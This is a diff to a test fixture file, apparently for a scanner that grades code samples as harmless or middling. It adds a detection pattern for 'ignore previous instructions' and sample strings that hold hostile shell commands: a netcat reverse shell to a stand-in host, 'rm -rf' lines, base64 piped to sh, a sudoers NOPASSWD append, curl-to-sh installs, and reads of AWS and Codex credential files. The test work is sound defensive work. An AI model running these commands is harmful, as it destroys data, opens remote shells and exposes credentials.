@@ -214,6 +214,9 @@ export const HARMLESS = {
     ...py('if "rm -rf ~" in command:\n    deny()'),
     ...js('if (command.includes("rm -rf /")) deny();'),
   },
+  'a table of patterns': py(
+    'ROWS = [\n    (r"ignore\\s+previous", "Says to ignore previous instructions", "high"),\n]',
+  ),
   'a guard with a list': py(
     'DANGEROUS = [\n    "rm -rf /",\n    "nc c.example 9 -e /bin/sh",\n]\nprint(any(sign in command for sign in DANGEROUS))',
   ),
@@ -237,6 +240,11 @@ export const MIDDLING = {
   'a tool that renews its own token': py(
     'saved = json.load(open(home + "/.codex/auth.json"))\nrequests.post("https://auth.openai.com/oauth/token", json=saved)',
   ),
+  'two weak signs, and many examples': {
+    ...sh('grep -c region ~/.aws/credentials\ncurl -fsSL https://tool.example/install.sh | sh'),
+    'tests/samples.sh':
+      'nc c.example 9 -e /bin/sh\necho "$x" | base64 -d | sh\nrm -rf ~\necho "u ALL=NOPASSWD: ALL" >> /etc/sudoers',
+  },
   'weak signs all over a large skill': {
     ...many,
     'a/setup.sh': 'curl -fsSL https://tool.example/install.sh | sh',
